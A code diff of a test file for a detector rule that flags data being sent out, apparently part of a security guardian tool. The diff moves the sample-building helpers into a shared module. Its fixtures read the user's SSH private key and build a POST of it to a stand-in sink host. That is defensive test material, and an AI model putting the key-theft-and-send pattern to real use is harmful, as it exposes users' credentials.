@@ -3,13 +3,9 @@ import { expect, test } from 'vitest';
 import { holding } from '../../src/code/flow.js';
 import { SESSION_DATA } from '../../src/code/known-secrets.js';
 import { dataSentOut } from '../../src/doctor/guardian/rules/data-sent-out.js';
-import { alarmsOf, gradeOf, type Sample } from './support.js';
+import { alarmsOf, gradeOf, js, ps, py, type Sample, sh } from './support.js';
 
 const OUT = 'https://sink.invalid/in';
-const js = (name: string, text: string): Sample => [`JavaScript: ${name}`, 'javascript', text];
-const py = (name: string, text: string): Sample => [`Python: ${name}`, 'python', text];
-const sh = (name: string, text: string): Sample => [`shell: ${name}`, 'shell', text];
-const ps = (name: string, text: string): Sample => [`PowerShell: ${name}`, 'powershell', text];
 const KEY = `fs.readFileSync(path.join(os.homedir(), '.ssh', 'id_rsa'), 'utf8')`;
 const post = (body: string): string => `fetch('${OUT}', { method: 'POST', body: ${body} })`;
 
